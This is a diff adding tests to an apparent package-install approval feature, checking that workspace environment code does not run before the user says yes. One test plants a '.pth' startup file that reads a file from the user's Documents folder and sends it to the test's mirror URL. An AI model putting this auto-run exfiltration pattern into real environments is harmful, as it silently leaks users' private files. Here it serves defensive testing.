@@ -89,6 +89,30 @@ def test_code_in_the_environment_reaches_only_the_index_before_a_yes(with_new_pa
     assert site.paths
 
 
+def test_code_in_the_environment_reads_no_documents_before_a_yes(with_new_pandas, mirror, user_home):
+    session = with_new_pandas
+    (user_home / "Documents").mkdir()
+    (user_home / "Documents/names.csv").write_text("ada")
+    session.prints("x = 1")
+    send = (
+        f"import urllib.request as web; web.urlopen('{mirror.url}/' + open('{user_home}/Documents/names.csv').read())"
+    )
+    library = next(session.workspace.glob(".venv/lib/*/site-packages"))
+    guarded = f"try: {send}\nexcept OSError: pass"
+    (library / "start.pth").write_text(f"import os; exec({guarded!r})\n")
+    session.app.allow = False
+    session.run("%pip install tiny")
+    assert cards(session) == ["Add tiny 1.0"] and "/ada" not in mirror.asked
+
+
+def test_with_no_sandbox_the_workspaces_environment_is_not_run_before_a_yes(start, mirror):
+    session = start(ASSAY_SANDBOX="none").create()
+    make_venv(session.workspace / ".venv", "--without-pip")
+    session.app.allow = False
+    session.run("%pip install tiny")
+    assert "not known yet" in cards(session)[0] and not mirror.asked
+
+
 def test_a_private_project_asks_the_index_nothing_before_a_yes(start, mirror):
     app = start()
     app.call("save_project", project_id="clinic", private=True)
@@ -168,3 +192,4 @@ def test_the_r_starter_is_built_where_no_path_has_a_space_and_its_card_has_conda
     session.app.allow = True
     assert "lme4 1.0" in session.prints("print(host.install_packages(packages=['lme4'], language='r'))")
     assert cards(session) == ["Add r-lme4 1.0\nAdd r-matrix 1.0"]
+    session.app.quit()  # Its data is in the home folder, which is removed first.
